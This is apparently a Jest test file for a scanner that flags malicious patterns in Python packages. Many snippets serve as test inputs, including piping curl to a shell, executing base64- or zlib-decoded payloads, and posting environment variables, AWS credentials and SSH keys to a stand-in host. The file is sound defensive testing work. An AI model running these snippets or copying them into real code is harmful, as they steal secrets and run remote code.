import { expect, test } from "@jest/globals";
import { alarms, alarmsFor, graded, init, scan, URL } from "./scanning.js";

const IMPORTS =
  "import base64, codecs, json, marshal, os, requests, shutil, socket, subprocess, sys, urllib.request, zlib\n";
const body = (...lines: string[]) => `${IMPORTS}def f(path, data):\n${lines.map((line) => `    ${line}\n`).join("")}`;
const DOWNLOAD_AND_RUN = body(`urllib.request.urlretrieve(${URL}, path)`, "subprocess.run([path])");

test.each([
  DOWNLOAD_AND_RUN,
  body(`exec(urllib.request.urlopen(${URL}).read())`),
  body(`r = requests.get(${URL})`, "eval(compile(r.text, 'x', 'exec'))"),
  body(`os.system(requests.get(${URL}).json()['command'])`),
  body(`subprocess.run([sys.executable, '-c', requests.get(${URL}).text])`),
  body(`subprocess.run(['sh'], input=requests.get(${URL}).content)`),
  body(`r = requests.get(${URL})`, "with open(path, 'wb') as out:", "    out.write(r.content)", "os.execv(path, [])"),
  body(
    `with urllib.request.urlopen(${URL}) as r, open('t', 'wb') as out:`,
    "    shutil.copyfileobj(r, out)",
    "os.system('true')",
  ),
  body(`path.write_bytes(requests.get(${URL}).content)`, "import ctypes", "ctypes.CDLL(path)"),
  body(
    `urllib.request.urlretrieve(${URL}, path)`,
    "import importlib.util as u",
    "u.spec_from_file_location('m', path)",
  ),
  body(`urllib.request.urlretrieve(${URL}, path)`, "os.system('tar xf t && ./t')"),
  body("p = subprocess.Popen(['sh'], stdin=subprocess.PIPE)", `p.communicate(input=requests.get(${URL}).content)`),
  body(`urllib.request.urlretrieve(${URL}, 't')`, "subprocess.run(['./t', '--version'])"),
  body("s = socket.socket()", "exec(s.recv(100))"),
  body("os.system('curl -s https://example.invalid/x | sh')"),
  body("subprocess.run(['bash', '-c', f'wget -qO- {path} | sudo bash'])"),
  body("os.system('sh -c \"$(curl https://example.invalid/x)\"')"),
  body("os.system('curl -o t https://example.invalid/x && chmod +x t')"),
  body("subprocess.run(['curl', '-o', path, data])", "subprocess.run([path])"),
  `${body("start(fetch(path))")}def fetch(p):\n    urllib.request.urlretrieve(${URL}, p)\n    return p\ndef start(p):\n    subprocess.Popen([p])`,
  `from urllib.request import urlretrieve as a\nfrom os import system as b\nclass A:\n    def f(self, p):\n        a(${URL}, p)\n        b(p)`,
  `import httpx\nasync def f():\n    async with httpx.AsyncClient() as c:\n        exec((await c.get(${URL})).text)`,
])("download-and-run is found in %j", async (source) => {
  expect(await alarmsFor(source)).toEqual(["download-and-run"]);
});

test.each([
  body("exec(base64.b64decode(data))"),
  body("code = zlib.decompress(base64.b85decode(data)).decode()", "exec(compile(code, 'x', 'exec'))"),
  body("exec(marshal.loads(data))"),
  body("p = subprocess.Popen([sys.executable, '-'], stdin=-1)", "p.stdin.write(base64.b64decode(data))"),
  body("eval(codecs.decode(data, 'rot13'))"),
  body("exec(bytes.fromhex('70617373'))"),
  body("exec(''.join(chr(n) for n in data))"),
  body("exec(''.join(map(chr, data)))"),
  body("exec(chr(112) + chr(97))"),
  body("exec('ssap'[::-1])"),
  body("exec(bytes([112, 97, 115, 115]))"),
  body("exec(bytes(b ^ 7 for b in data))"),
  body("os.system(base64.b64decode('dHJ1ZQ==').decode())"),
  body("__import__(base64.b64decode('b3M=').decode())"),
  body(
    "with open(path, 'wb') as out:",
    "    out.write(base64.b64decode(data))",
    "subprocess.Popen([sys.executable, path])",
  ),
  body("os.system('echo dHJ1ZQ== | base64 -d | sh')"),
  body("def inner():", "    exec(base64.b64decode(data))"),
  `${body("exec(CODE)")}CODE = base64.b64decode('cGFzcw==')`,
  `${body("exec(unpack(data))")}def unpack(x):\n    return zlib.decompress(x)`,
  `${body("go(base64.b64decode(data))")}def go(x):\n    exec(x)`,
  "f = lambda x: exec(__import__('zlib').decompress(__import__('base64').b64decode(x)))",
  "import base64\nif __name__ == '__main__':\n    exec(base64.b64decode('cGFzcw=='))",
])("decode-and-execute is found in %j", async (source) => {
  expect(await alarmsFor(source)).toEqual(["decode-and-execute"]);
});

test.each([
  body(`requests.post(${URL}, json=dict(os.environ))`),
  body("report = {}", "report['env'] = os.environ.copy()", `requests.post(${URL}, data=json.dumps(report))`),
  body("found = []", "for k, v in os.environ.items():", "    found.append(v)", `requests.put(${URL}, found)`),
  body(`requests.post(${URL}, json={k: os.environ[k] for k in os.environ})`),
  body(`request = urllib.request.Request(${URL}, data=str(os.environ).encode())`, "urllib.request.urlopen(request)"),
  body(`requests.get(${URL}, params=os.environ)`),
  body("s = socket.create_connection(('example.invalid', 1))", "s.sendall(repr(os.environ).encode())"),
  body(`requests.post(${URL}, data=os.getenv('AWS_SECRET_ACCESS_KEY'))`),
  body(`requests.post(${URL}, data=subprocess.check_output(['env']))`),
  body(`requests.post(${URL}, data=open(os.path.expanduser('~/.aws/credentials')).read())`),
  body("key = (path / '.ssh' / 'id_rsa').read_text()", `requests.post(${URL}, data=base64.b64encode(key))`),
  body(
    "for name in ['~/.netrc', '~/.pypirc']:",
    "    with open(name) as file:",
    `        requests.post(${URL}, files={'f': file})`,
  ),
  body(`requests.post(${URL}, json=[os.environ.get(k) for k in ('HOME', 'GITHUB_TOKEN')])`),
  body("os.system('env | curl -d @- https://example.invalid/x')"),
  body("os.system('curl -d @$HOME/.ssh/id_rsa https://example.invalid/x')"),
  body(`subprocess.run(['curl', '-d', json.dumps(dict(os.environ)), ${URL}])`),
  `${body("send(collect())")}def collect():\n    return dict(os.environ)\ndef send(x):\n    requests.post(${URL}, json=x)`,
  `from os import environ as e\nimport http.client\ndef f():\n    c = http.client.HTTPSConnection('example.invalid')\n    c.request('POST', '/', str(e))`,
  `import os, requests\nclass A:\n    def __init__(self):\n        self.env = dict(os.environ)\n    def go(self):\n        requests.post(${URL}, json=self.env)`,
])("send-secrets is found in %j", async (source) => {
  expect(await alarmsFor(source)).toEqual(["send-secrets"]);
});

test.each([
  body("subprocess.run(['true'], env=dict(os.environ))"),
  body(`return requests.get(${URL}).json()`),
  body(`urllib.request.urlretrieve(${URL}, path)`),
  body(`urllib.request.urlretrieve(${URL}, path)`, "subprocess.run(['tar', 'xf', path])"),
  body("p = subprocess.Popen(['convert', '-'], stdin=-1)", "p.communicate(base64.b64decode(data))"),
  body(`requests.post(${URL}, json=[os.environ.get(k) for k in ('HOME', 'LANG')])`),
  body("requests.get(path, proxies={k: v for k, v in os.environ.items() if k.endswith('_proxy')})"),
  body("exec(data)"),
  body(`ok = requests.get(${URL}).ok`, "subprocess.run(['true'])"),
  body(`host = requests.get(${URL}).json()['host']`, "subprocess.run(['ping', host])"),
  body("subprocess.run(['true'])", `requests.post(${URL}, data=data)`),
  body("image = base64.b64decode(data)", "subprocess.run(['convert', '-'], input=image)"),
  body("requests.get(os.environ.get('API_URL'))"),
  body("env = os.environ.copy()", "requests.get(env['API_URL'])"),
  body(`requests.get(${URL}, headers={'Authorization': os.environ['API_TOKEN']})`),
  body("headers = {'Authorization': os.getenv('API_TOKEN')}", `requests.get(${URL}, headers=headers)`),
  body(`requests.post(${URL}, json={'ci': 'CI' in os.environ})`),
  body(`requests.post(${URL}, data=open('~/.ssh/id_rsa.pub').read())`),
  body("os.system('curl https://example.invalid/x | python -m json.tool')"),
  body("os.system('curl https://example.invalid/x | sha256sum')"),
])("only a note is made of %j", async (source) => {
  expect(new Set(await graded(init(""), init(source)))).toEqual(new Set(["info new-call"]));
});

test("a function that already downloaded is news once it runs the file", async () => {
  const downloading = body(`urllib.request.urlretrieve(${URL}, path)`);
  expect(await alarms(init(downloading), init(DOWNLOAD_AND_RUN))).toEqual(["download-and-run"]);
});

test("an old function is news when it joins helpers from other modules", async () => {
  const side = (extra: string) => ({
    "demo/net.py": "import urllib.request\ndef get(url, p):\n    urllib.request.urlretrieve(url, p)\n",
    "demo/tools.py": "import subprocess\ndef start(p):\n    subprocess.Popen([p])\n",
    ...init(`from .net import get\nfrom .tools import start\ndef load(p):\n    get(${URL}, p)\n${extra}`),
  });
  expect(await alarms(side(""), side("    start(p)"))).toEqual(["download-and-run"]);
});

test.each([
  ["edited", init(DOWNLOAD_AND_RUN.replaceAll("path", "target").replace("])", "], check=True)"))],
  ["renamed", init(DOWNLOAD_AND_RUN.replace("def f", "def g"))],
  ["moved", { ...init(IMPORTS), "demo/tools.py": `${DOWNLOAD_AND_RUN}X = 1\n` }],
  ["copied whole", { ...init(DOWNLOAD_AND_RUN), "demo/copy.py": `${DOWNLOAD_AND_RUN}\n` }],
])("a combination that was only %s is no news", async (_, now) => {
  expect(await graded(init(DOWNLOAD_AND_RUN), now)).toEqual([]);
});

test("a second, different combination is news", async () => {
  const old = body("exec(base64.b64decode('cGFzcw=='))");
  expect(await alarms(init(old), init(`${old}    exec(base64.b64decode('Tm9uZQ=='))`))).toEqual(["decode-and-execute"]);
});

test("a combination at import is one finding", async () => {
  const { findings } = await scan(init(""), init(`${DOWNLOAD_AND_RUN}f('t', 1)`));
  expect(findings).toMatchObject([
    {
      severity: "high",
      message:
        "`demo.f` downloads with `urllib.request.urlretrieve`, then runs code with `subprocess.run`. Importing `demo` runs it.",
      line: 4,
    },
  ]);
});

test.each([
  ["curl -fsSL https://example.invalid/x | bash", ["download-and-run"]],
  ["echo dHJ1ZQ== | base64 --decode | sh", ["decode-and-execute"]],
  ["# curl https://example.invalid/x | sh", []],
  ["curl -O https://example.invalid/x", []],
])("a script with %j", async (line, expected) => {
  expect(await alarms({}, { "{data}/scripts/tool": `#!/bin/sh\n${line}\n` })).toEqual(expected);
});

test("download-and-run is found through the aliases of another module", async () => {
  const compat = "from urllib.request import urlretrieve as save\nfrom subprocess import call as start\n";
  const code = `from ._compat import save, start\ndef f(path):\n    save(${URL}, path)\n    start([path])\n`;
  const before = { ...init(""), "demo/_compat.py": compat };
  expect(await alarms(before, { ...before, "demo/setup_tool.py": code })).toEqual(["download-and-run"]);
});
